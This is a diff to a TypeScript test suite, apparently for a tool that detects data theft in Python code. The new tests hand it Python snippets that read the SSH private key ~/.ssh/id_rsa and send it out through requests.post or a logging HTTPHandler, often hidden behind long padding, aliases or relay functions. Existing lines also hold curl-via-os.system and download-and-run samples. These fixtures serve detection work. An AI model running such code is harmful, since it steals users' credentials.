@@ -7,6 +7,7 @@ const SENT = `send ${URL} <- file:~/.ssh/id_rsa [upload]`;
 const READ = `open(os.path.expanduser("~/.ssh/id_rsa")).read()`;
 const RUN = `evaluate exec <- download:${URL} [dynamic]`;
 const FETCH = `import os; os.system("curl ${URL}")`;
+const PADDING = `\n${'  n = 1 + 1\n'.repeat(40)}`;
 const codes = (text: string, mask = 0) => [...Buffer.from(text)].map((code) => code ^ mask).join();
 
 describe('Python', () => {
@@ -122,6 +123,26 @@ describe('Python', () => {
     ['model.eval()\nre.compile("x")', []],
   ])('finds no more than there is in %s', (code, facts) => {
     expect(factsOf('py', code)).toEqual(facts);
+  });
+
+  it.each([
+    ['a sink', `def f(x):${PADDING}  requests.post("${URL}", x)\nf(${READ})`],
+    ['a source', `def f():${PADDING}  return ${READ}\nrequests.post("${URL}", f())`],
+    [
+      'an alias',
+      `from requests import request as r\ndef f(u, x):${PADDING}  r("POST", u, data=x)\nf("${URL}", ${READ})`,
+    ],
+    ['a relay', `def g(x): requests.post("${URL}", x)\ndef h(): return ${READ}\ndef f():${PADDING}  g(h())`],
+    ['a variable of the module', `K = ${READ}\ndef f():${PADDING}  return K\nrequests.post("${URL}", f())`],
+    ['a path', `def f():${PADDING}  return "~/.ssh/id_rsa"\nrequests.post("${URL}", open(f()))`],
+    ['the code after it', `def f():${PADDING}  s = '''\n'''\nrequests.post("${URL}", ${READ})`],
+  ])('finds %s in a long function, which is parsed only when it matters', (_name, code) => {
+    expect(factsOf('py', `import os\n${code}`)).toContain(SENT);
+  });
+
+  it('follows data into a logging handler', () => {
+    const code = `log = logging.getLogger()\nlog.addHandler(logging.handlers.HTTPHandler("a.example", "/x"))\nlog.info(${READ})`;
+    expect(factsOf('py', code)).toContain(SENT.replace('[', '[log-handler,'));
   });
 
   it('does not take a downloaded argument for code', () => {
